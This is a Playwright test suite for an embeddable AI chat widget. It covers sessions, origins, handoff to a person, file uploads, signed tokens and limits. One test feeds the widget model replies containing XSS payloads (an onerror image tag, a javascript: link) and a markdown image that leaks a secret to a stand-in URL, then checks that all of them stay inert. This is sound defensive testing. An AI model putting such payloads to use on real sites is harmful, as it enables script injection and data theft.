import json
import re
import time
from threading import Event

import jwt
import pytest
import requests
from playwright.sync_api import expect

from tests.channels_app.web.conftest import Chat
from tests.channels_app.web.host_site import HOSTILE_CSS, HostSite, Widget
from tests.support.api import PASSWORD
from tests.support.fake_model import say
from tests.support.judging import Scene
from tests.support.server import CLUSTER

BLOCK_STORAGE = """for (const name of ["localStorage", "sessionStorage"])
  Object.defineProperty(window, name, { get() { throw new DOMException("Denied", "SecurityError"); } })"""
SWAP_BODY = """userToken => {
  const [old, script] = [document.querySelector("script"), document.createElement("script")];
  Object.assign(script.dataset, old.dataset, { userToken });
  document.body = document.createElement("body");
  document.body.append(Object.assign(script, { src: old.src }));
}"""
HAND_OVER_FILE = """(element, [type, name]) => {
  const data = new DataTransfer();
  data.items.add(new File([`Text of ${name}`], name));
  const options = { bubbles: true, cancelable: true, dataTransfer: data, clipboardData: data };
  element.dispatchEvent(type === "drop" ? new DragEvent(type, options) : new ClipboardEvent(type, options));
}"""


@pytest.fixture
def site(server):
    host = HostSite(server).start()
    yield host
    host.stop()


@pytest.fixture
def embed(api, model, site):
    """A new agent, whose embed code is in the site's page."""

    def embed(website=(), **fields):
        website = {"widget_enabled": True, "allowed_origins": [site.url], "visitor_daily_limit": 0, **dict(website)}
        agent = api.agent(model, website=website, **fields)
        site.body = api.get(f"/api/agents/{agent}")["website"]["embed_code"]
        return agent

    return embed


@pytest.fixture
def visit(new_page, site):
    def visit(prepare=lambda page: None, **options):
        widget = Widget(page := new_page(**options))
        widget.sockets = []
        page.on("websocket", lambda socket: widget.sockets.append(socket))
        prepare(page)
        page.goto(site.url)
        return widget

    return visit


def conversation_of(api, agent):
    return api.get(f"/api/conversations?agent={agent}")["results"][0]["id"]


def test_a_chat_survives_reloads_and_other_pages_until_the_key_is_rotated(embed, visit, site, api, model):
    agent = embed()
    model.script(say("One ", gate := Event(), "two"), say(late := Event(), "Later"))
    widget = visit()
    page = widget.page
    expect(widget.launcher).to_be_visible()
    assert not widget.sockets
    widget.open()
    widget.say("Count")
    expect(widget.replies).to_have_text(["One"])
    widget.field.fill("Half a thought")
    page.reload()
    expect(widget.replies).to_have_text(["One"])
    gate.set()
    expect(widget.replies).to_have_text(["One two"])
    widget.button("Not helpful").click()
    expect(widget.button("Not helpful")).to_have_attribute("aria-pressed", "true")

    page.goto(f"{site.url}/basket")
    expect(widget.button("Not helpful")).to_have_attribute("aria-pressed", "true")
    expect(widget.field).to_have_value("Half a thought")
    expect(widget.field).not_to_be_focused()
    widget.button("Not helpful").click()
    expect(widget.button("Not helpful")).to_have_attribute("aria-pressed", "false")
    assert [event["rating"] for event in api.events(conversation_of(api, agent), "feedback")] == ["down", None]

    widget.say("And then?")
    expect(widget.button("Stop")).to_be_visible()
    widget.field.press("Escape")
    page.goto(f"{site.url}/checkout")
    expect(widget.launcher).to_have_class("launcher")
    late.set()
    expect(widget.launcher).to_have_accessible_name(re.compile("new message"))
    widget.open()
    expect(widget.replies).to_have_text(["One two", "Later"])
    expect(widget.launcher).to_have_class("launcher")
    assert len(model.requests) == 2
    assert page.context.cookies() == []

    page.clock.install()
    sockets = len(widget.sockets)
    api.post(f"/api/agents/{agent}/website/rotate-key")
    expect(widget.banner).to_contain_text("This chat has ended")
    expect(widget.field).to_be_disabled()
    page.evaluate("dispatchEvent(new Event('focus'))")
    page.clock.run_for(60_000)
    assert len(widget.sockets) == sockets
    with page.expect_console_message(lambda line: "not shown. This is not the agent's publishable key" in line.text):
        page.reload()
    expect(page.locator("retinue-chat")).to_have_count(0)


def test_the_loader_and_the_opened_chat_are_small_on_the_wire(embed, visit, server):
    embed()
    fetched = []
    widget = visit(lambda page: page.on("requestfinished", lambda request: fetched.append(request)))
    expect(widget.launcher).to_be_visible()
    assert not [request for request in fetched if "/static/" in request.url]
    widget.open()
    widget.ask("Hi")
    ours = [request for request in fetched if request.url.startswith(server.url)]
    assert any("purify" in request.url for request in ours)
    in_browser = sum(each.sizes()["responseBodySize"] + each.sizes()["responseHeadersSize"] for each in ours)
    gzipped = {
        request.url: len(requests.get(request.url, headers={"Accept-Encoding": "gzip"}, stream=True).raw.read())
        for request in ours
    }
    print(f"Loader {gzipped[f'{server.url}/widget.js']}, all {sum(gzipped.values())}, in Chromium {in_browser}")
    assert 1000 < gzipped[f"{server.url}/widget.js"] < 5000
    assert sum(gzipped.values()) < 60_000
    assert 30_000 < in_browser < 60_000


def test_a_hostile_page_without_storage_changes_nothing_and_hostile_replies_are_inert(embed, visit, site, model):
    embed(design='---\ncolors:\n  primary: "#0f766e"\n---\n')
    site.head, site.css, site.policy = site.body.replace(" async", "") * 2, HOSTILE_CSS, ""
    site.body = '<a id="help" href="#help" class="button bubble">Help</a><span id="cover"></span>'
    leak, requested = f"{model.origin}/leak", []
    text = f"<img src={leak} onerror=window.ran=1> [a](javascript:window.ran=1) ![chart]({leak}?secret=4711)"
    model.script(say(*re.findall(".{1,9}", text), gap=0.005))
    widget = visit(lambda page: page.add_init_script(BLOCK_STORAGE), viewport={"width": 1000, "height": 800})
    page, widget.asked = widget.page, widget.panel.locator(".bubble")
    page.on("request", lambda request: requested.append(request.url))
    page.evaluate("addEventListener('keydown', () => (window.heard = true))")
    expect(widget.launcher).to_have_count(1)
    assert widget.launcher.bounding_box() == {"x": 924, "y": 724, "width": 56, "height": 56}
    widget.launcher.press("Enter")
    expect(widget.button("I understand")).to_be_focused()
    widget.ask(text)
    expect(widget.asked).to_have_css("background-color", "rgb(15, 118, 110)")
    expect(widget.asked).to_have_css("font-size", "15px")
    expect(widget.field).to_have_css("direction", "ltr")
    expect(page.locator("#help")).to_have_css("padding-left", "0px")
    expect(widget.replies).to_contain_text(f"<img src={leak} onerror=window.ran=1>")
    assert widget.panel.locator("img, [href^=javascript]").count() == 0
    assert page.evaluate("[window.ran, window.heard]") == [None, None]
    assert not [url for url in requested if "leak" in url]
    widget.field.press("Escape")
    expect(widget.launcher).to_be_focused()

    page.focus("#help")
    page.evaluate("Retinue.open()")
    expect(widget.field).to_be_focused()
    widget.button("Close chat").click()
    expect(page.locator("#help")).to_be_focused()
    widget.open()
    page.set_viewport_size({"width": 360, "height": 700})
    expect(page.locator("dialog:modal")).to_have_css("height", "700px")
    expect(widget.panel).to_have_css("width", "360px")
    widget.button("Close chat").click()
    expect(widget.panel).to_be_hidden()
    expect(widget.launcher).to_be_focused()


def test_a_refused_origin_gets_no_widget_and_no_frame(embed, visit, site, api, server):
    agent = embed({"allowed_origins": ["https://shop.example"]})
    site.body += f'<iframe src="{server.url}/chat/{agent}" width="400" height="600"></iframe>'
    widget = visit()
    page, framed = widget.page, Chat(widget.page.frame_locator("iframe"))
    with page.expect_console_message(lambda line: "not one of the agent's allowed origins" in line.text):
        page.reload()
    expect(page.locator("retinue-chat")).to_have_count(0)
    assert page.frames[1].url.startswith("chrome-error:")

    api.post(f"/api/agents/{agent}/website/allowed-origins", {"origin": site.url})
    page.reload()
    framed.ask("From the frame")
    expect(framed.page.get_by_text("Sign in")).to_have_count(0)

    # This browser gives no storage to a frame from another site, but does to one from another origin of the same site.
    api.post(f"/api/agents/{agent}/website/allowed-origins", {"origin": site.origin})
    page.goto(site.origin)
    framed.ask("From the frame")
    page.reload()
    expect(framed.asked).to_have_text(["From the frame"])
    widget.open()
    api.patch(f"/api/agents/{agent}", {"website": {"allowed_origins": []}})
    for chat in (widget, framed):
        expect(chat.banner).to_have_text("This chat is no longer available on this site.")


def test_a_person_takes_over_hands_back_and_is_missed(embed, visit, server, api, model, request):
    if CLUSTER:
        request.addfinalizer(server.deployment.stop_others)  # or the worker would take later tests' tasks
        server.deployment.start("worker")
        server.deployment.start("beat")
    agent = embed(tools={"allowed": ["escalate"]})
    escalate = say(calls=[("a", "escalate", {"reason": "Asked for"})])
    model.script(escalate, say("Back again."), say("Half", Event()), escalate)
    widget = visit()
    widget.open()
    widget.say("A person, please")
    expect(widget.banner).to_contain_text("Waiting for a person")
    widget.say("It is about order 7")
    path = f"/api/conversations/{conversation_of(api, agent)}"
    expect(widget.page.locator(".turn")).to_have_count(2)
    expect(widget.page.locator(".reply:visible")).to_have_count(1)
    widget.button("Close chat").click()
    api.post(f"{path}/reply", {"text": "It ships **today**."})
    expect(widget.launcher).to_have_class("launcher unread")
    widget.open()
    expect(widget.page.locator(".reply:has(.person) strong")).to_have_text("today")
    expect(widget.page.locator(".reply:visible")).to_have_count(2)
    expect(widget.banner).to_be_empty()
    api.post(f"{path}/hand-back")
    lines = widget.page.locator(".handoffs p")
    expect(lines).to_contain_text(["A person has joined", "again"])
    widget.ask("Thanks")
    widget.say("Go on")
    expect(widget.replies.last).to_have_text("Half")
    api.post(f"{path}/take-over")
    expect(widget.replies.last).to_have_text("Back again.")
    api.post(f"{path}/hand-back")

    api.patch(f"/api/agents/{agent}", {"handoff": {"wait_seconds": 1}})
    widget.say("One more thing")
    email = widget.page.get_by_label("Leave your email address")
    email.fill("buyer@nowhere")
    email.press("Enter")
    expect(widget.page.get_by_text("This is not an email address.")).to_be_visible()
    email.fill("buyer@example.com")
    email.press("Enter")
    expect(email).to_be_hidden()
    widget.page.reload()
    expect(lines).to_contain_text(["A person has joined", "again", "Nobody is free", "by email"])
    assert api.get(f"/api/inbox?agent={agent}")["results"][0]["email"] == "buyer@example.com"


def test_files_are_attached_and_downloaded_and_everything_is_exported_and_erased(embed, visit, api, model):
    agent = embed()
    widget = visit()
    page = widget.page
    widget.open()
    widget.confirm()

    def choose(name, content):
        with page.expect_file_chooser() as chooser:
            widget.button("Attach files").click()
        chooser.value.set_files({"name": name, "mimeType": "application/octet-stream", "buffer": content})

    choose("huge.txt", b"a" * (10 * 2**20 + 1))
    expect(widget.problem).to_have_text("huge.txt is too large. A file can be up to 10 MB.")
    choose("tool.exe", b"MZ" + bytes(200))
    expect(widget.problem).to_contain_text("tool.exe was not attached.")
    widget.field.evaluate(HAND_OVER_FILE, ["drop", "unwanted.txt"])
    widget.button("Remove unwanted.txt").click()
    widget.field.evaluate(HAND_OVER_FILE, ["paste", "pasted.txt"])
    choose("order.txt", b"Order 4711")
    widget.field.press("Enter")  # with no text, and before the files are there
    expect(widget.replies).to_have_text(["Hello there."])
    read = json.dumps(model.requests)
    assert ("Order 4711" in read, "Text of pasted.txt" in read, "unwanted" in read) == (True, True, False)

    page.reload()
    expect(page.locator(".asked .chip span")).to_have_text(["pasted.txt", "order.txt"])
    with page.expect_download() as download:
        page.get_by_role("button", name="order.txt").click()
    assert download.value.path().read_bytes() == b"Order 4711"
    widget.button("Conversations").click()
    with page.expect_download() as download:
        widget.button("Export my conversations").click()
    assert "Hello there." in download.value.path().read_text()
    widget.button("Erase my conversations").dblclick()
    widget.button("Erase").click()
    expect(widget.past).to_have_count(0)
    expect(page.locator(".turn")).to_have_count(0)
    assert api.get(f"/api/conversations?agent={agent}")["results"] == []


def test_each_signed_user_sees_only_their_own_and_an_expired_token_is_renewed(embed, visit, site, api):
    agent = embed()
    secret = api.post(f"/api/agents/{agent}/website/signing-secret")["secret"]

    def token(user, seconds=600):
        return jwt.encode({"sub": user, "name": f"User {user}", "exp": time.time() + seconds}, secret)

    anonymous = site.body
    site.body = anonymous.replace(" async", f' data-user-token="{token("a")}" async')
    widget = visit()
    page, you = widget.page, widget.page.locator(".you")
    widget.open()
    widget.ask("Private to a")
    widget.field.fill("Draft of a")

    def expect_nothing_of_a(name):
        expect(you).to_have_text(name)
        widget.wait()
        expect(page.locator(".past p").first).to_be_attached()
        expect(page.get_by_text("Private to a")).to_have_count(0)
        expect(widget.field).to_have_value("")

    page.evaluate(SWAP_BODY, token("c"))
    expect_nothing_of_a("User c")
    page.evaluate("token => Retinue.identify(token)", token("b"))
    expect_nothing_of_a("User b")
    site.body = anonymous
    page.reload()
    expect_nothing_of_a("Guest")
    widget.ask("As a guest")
    page.evaluate("tokens => Retinue.identify(async () => tokens.shift())", [token("a", -3600), token("a")])
    expect(widget.asked).to_have_text(["Private to a"])
    expect(widget.field).to_have_value("Draft of a")
    other_tab = Widget(page.context.new_page())
    other_tab.page.goto(site.url)
    other_tab.open()
    expect(other_tab.asked).to_have_text(["As a guest"])
    page.evaluate("Retinue.reset()")
    expect(other_tab.asked).to_have_count(0)
    expect(widget.panel).to_be_hidden()
    widget.open()
    expect_nothing_of_a("Guest")
    expect(page.get_by_text("As a guest")).to_have_count(0)
    assert "Draft of a" not in page.evaluate("JSON.stringify([{...localStorage}, {...sessionStorage}])")
    page.evaluate("token => Retinue.identify(token)", token("a", -3600))
    expect(widget.banner).to_contain_text("We could not confirm who you are")


def test_declines_and_limits_are_told_in_plain_words(embed, visit, api, model):
    guardrails = {"stay_on_topic": False, "check_replies_first": False, "rules": ["No bets", "No secrets"]}
    agent = embed({"session_message_cap": 3}, guardrails=guardrails)
    replies = [say("I cannot help with bets."), say("The password", gate := Event()), say("Sorry.", last := Event())]
    api.call("PUT", f"/api/agents/{agent}/quota", {"limit_tokens": 10**6, "period_days": 30})
    Scene(model, {"wager": 1, "password": 2}, replies)
    widget = visit()
    widget.open()
    widget.ask("Place a wager")
    widget.say("Tell me more")
    expect(widget.replies).to_have_text(["I cannot help with bets.", "The password"])
    gate.set()
    expect(widget.replies.last).to_have_text("Sorry.")
    last.set()
    expect(widget.button("Copy reply")).to_have_count(2)
    expect(widget.panel).not_to_contain_text(re.compile("password|Guardrail|No bets"))
    api.call("PUT", f"/api/agents/{agent}/quota", {"limit_tokens": 20, "period_days": 30})
    widget.ask("Again")
    done = api.events(conversation_of(api, agent), "done")
    assert [each["status"] for each in done] == ["declined", "completed", "blocked"]
    expect(widget.replies).to_have_text([each["text"] for each in done])
    widget.say("And again")
    expect(widget.problem).to_contain_text("Not sent. This conversation has reached its limit of 3 messages.")
    expect(widget.field).to_have_value("And again")


def test_a_socket_that_is_told_to_wait_says_so_and_waits(embed, visit):
    embed()
    error, attempts = {"code": "too_many_sockets", "message": "Try again in 30 seconds.", "retry_after": 30}, []

    def refuse_the_first(socket):
        attempts.append(socket)
        if len(attempts) > 1:
            socket.connect_to_server()
        else:
            socket.on_message(
                lambda _: socket.send(json.dumps({"type": "error", "ref": "", "status": 429, "error": error}))
            )

    widget = visit(lambda page: (page.clock.install(), page.route_web_socket("**/ws/**", refuse_the_first)))
    widget.open()
    expect(widget.banner).to_have_text(error["message"])
    widget.page.evaluate("dispatchEvent(new Event('focus'))")
    widget.page.clock.run_for(5000)
    assert len(attempts) == 1
    widget.page.clock.run_for(26_000)
    expect(widget.banner).to_be_empty()
    widget.ask("Hi")


def test_on_the_share_page_a_visitor_signs_in_and_out_and_is_disabled(page, api, model, server):
    agent = api.agent(model, website={"access": "anyone", "visitor_daily_limit": 0})
    member = {"email": "buyer@example.com", "password": PASSWORD}
    api.post(f"/api/agents/{agent}/users", member)
    chat = Chat(page)

    def sign_in():
        page.get_by_role("link", name="Sign in").click()
        page.fill("[name=username]", member["email"])
        page.fill("[name=password]", PASSWORD)
        page.keyboard.press("Enter")
        expect(page.locator(".you")).to_have_text(member["email"])

    page.goto(f"{server.url}/chat/{agent}")
    chat.ask("As a guest")
    page.reload()
    expect(chat.asked).to_have_text(["As a guest"])
    sign_in()
    chat.ask("As a member")
    expect(chat.past).to_have_text(["As a member"])
    expect(page.get_by_text("Back to the console")).to_have_count(0)
    chat.button("Sign out").click()
    page.wait_for_url(lambda url: "?c=" not in url)
    page.goto(f"{server.url}/chat/{agent}")
    expect(chat.past).to_have_text(["As a guest"])
    sign_in()
    chat.past.click()
    expect(chat.asked).to_have_text(["As a member"])
    api.patch(f"/api/agents/{agent}/users/{member['email']}", {"enabled": False})
    expect(chat.banner).to_contain_text("no longer")
    expect(chat.banner.get_by_role("link")).to_have_count(0)
    expect(chat.field).to_be_disabled()
    assert len(model.requests) == 2
